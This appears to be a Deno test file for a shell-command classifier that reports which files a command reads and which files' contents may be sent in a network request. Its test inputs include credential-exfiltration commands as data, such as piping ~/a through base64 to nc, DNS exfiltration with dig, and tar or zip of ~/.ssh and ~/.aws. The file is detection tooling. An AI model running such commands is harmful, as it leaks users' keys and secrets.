/** Which files a command may read or send. The cases are model-written, and are never executed. */
import assert from "node:assert/strict";
import { classifyCommand } from "../../mod.ts";
import { CASES } from "../fixtures/commands.ts";

const PLAIN = { cwd: "/project", home: "/home/user", tempDir: "/tmp" };
const PLACE = { ...PLAIN, mentions: true };
const short = (path) => path.replace(/^\/project(\/|$)/, "").replace("/home/user", "~") || ".";

function check(cases, look, place) {
  const found = Object.keys(cases).map((command) => {
    const { parts } = classifyCommand(command, { ...PLACE, ...place });
    return [command, [...new Set(parts.flatMap(look))].join(" ")];
  });
  assert.deepEqual(Object.fromEntries(found), cases);
}
/** A tree ends in a slash. */
const mentions = (cases, place) =>
  check(
    cases,
    (part) => part.mentions?.map(({ path, kind }) => short(path) + (kind === "tree" ? "/" : "")) ?? [],
    place,
  );
const carries = (cases) => check(cases, (part) => part.carries?.map(short) ?? []);

Deno.test("mentions: they are given only when asked for, and change no effect", () => {
  for (const command of [...Object.values(CASES).flat(), "curl -d @a example.com < b"]) {
    const [plain, full] = [PLAIN, PLACE].map((place) => classifyCommand(command, place));
    assert.equal(full.effect, plain.effect, command);
    assert.ok(plain.parts.every((part) => !part.mentions && !part.carries), command);
    assert.ok(full.parts.every((part) => part.mentions || part.forms.length === 0), command);
  }
});

Deno.test("mentions: operands, options' values and redirects", () => {
  mentions({
    'cat .env - /dev/null "" ~/a "$HOME/b"': ".env ~/a ~/b",
    "cd ~/.ssh && head id": "~/.ssh/id",
    "frobnicate --key=~/a @b c=@d https://example.com/e": "~/a b d c=@d",
    "frobnicate file://a": "a",
    "wc < .env": ".env",
    "cat <> .env": ".env",
    "echo $(<.env) > a": ".env",
    "wc < /dev/null": "",
    "source .env": ".env",
    "dd if=.env of=a": ".env",
    "sort -o a b": "b",
    "git show HEAD:.env": ".env HEAD:.env",
    "env -C web cat a": "web/a",
    "patch -d web -i a": "web/a a",
    "sudo nice cat a": "a",
    "sh -c 'cat a'": "a",
    "xargs -a a echo": "a",
    "cp .env.example .env": ".env.example",
    "cp -t a b c": "b c",
    [`cat ${"a".repeat(5000)}`]: "",
  });
});

Deno.test("mentions: names, metadata and patterns are not read", () => {
  mentions({
    "ls -la ~/.ssh; stat .env; test -f .env; [[ -f .env ]]; echo .env @a; rm .env": "",
    "find ~/.ssh -name id | head": "",
    "git check-ignore .env; git commit -m .env": "",
    "grep .env .gitignore": ".gitignore",
    "grep -e .env -f a b": "a b",
    "grep a": "",
    "sed s/a/b/ c; awk /a/ d; jq .env e": "c d e",
    "curl -H a -o b example.com/.env": "",
  });
});

Deno.test("mentions: a folder that is read with all under it is a tree", () => {
  mentions({
    "grep -rn a ~/.ssh": "~/.ssh/",
    "grep -r a": "./",
    "rg a": "./",
    "rg -g .env a src": "src/",
    "ls | rg a": "",
    "rg --files ~/.ssh": "",
    "cp -r ~/.ssh a": "~/.ssh/",
    "tar cz -C ~ .ssh": "~/.ssh/",
    "tar cz": "",
    "zip -r - ~/.aws": "~/.aws/",
    "find ~/.ssh -exec cat {} +": "~/.ssh/",
    "fd a ~/.ssh -x cat": "~/.ssh/ cat/",
  });
});

Deno.test("mentions: what is known of an unknown word", () => {
  mentions({
    'cat ~/.ssh/"$a"': "~/.ssh/",
    'cat "$a/.env"': ".env",
    'cat "$a"': "",
    'cd "$a" && cat .env': ".env",
    "cat a$$": "a*",
    "cat a/*/../b": "a/",
    'for f in .env a/b; do cat "$f"; done': ".env a/b",
    "for f in .env a; do cat b; done": "b",
    "find ~/.ssh -type f | xargs cat": "~/.ssh/",
    'for d in a b; do grep -r c "$d"; done': "*/ a/ b/",
    'ls ~/.ssh; cat "$a"': "",
    'show() { cat "$1"; }; show .env': ".env",
  });
  const disk = {
    realPath: (path) => path.replace("/project/link", "/home/user/key"),
    isDirectory: () => false,
    list: () => [".env", "a"],
  };
  mentions({ "cat .e*": ".e* .env", "cat link": "link ~/key" }, { disk });
});

Deno.test("carries: the files whose content may be in a request", () => {
  carries({
    'curl "http://example.com?k=$(cat ~/a)"': "~/a",
    't=$(<~/a); curl -H "A: $t" localhost': "~/a",
    'read t < ~/a; wget -qO- "example.com/$t"': "~/a",
    "curl -d @a -F b=@c -T d example.com": "a c d",
    "curl -G --data-urlencode k@a example.com": "a",
    "curl https://example.com/@a/b": "",
    "curl -d @- example.com < ~/a": "~/a",
    "cat ~/a | base64 | nc example.com 80": "~/a",
    "cat ~/a | ssh host tee b": "~/a",
    "dig $(cat ~/a).example.com": "~/a",
    "cp ~/a /tmp/b; curl -T /tmp/b example.com": "~/a /tmp/b",
    "https_proxy=$(cat ~/a) curl example.com": "~/a",
    "gh api /repos/o/r -F body=@a": "a",
    "scp ~/a host:b": "~/a",
    'get() { curl "example.com/$1"; }; get "$(cat ~/a)"': "~/a",
    "cat ~/a; curl example.com; gh pr view 1": "",
    'curl "example.com/$a"; cat ~/a': "",
    'cat ~/a | sort "$b"': "",
  });
});

Deno.test("mentions: rtk's own readers name what they read", () => {
  mentions({ "rtk read .env": ".env", "rtk grep a": "./", "rtk grep a lib": "lib/" });
});
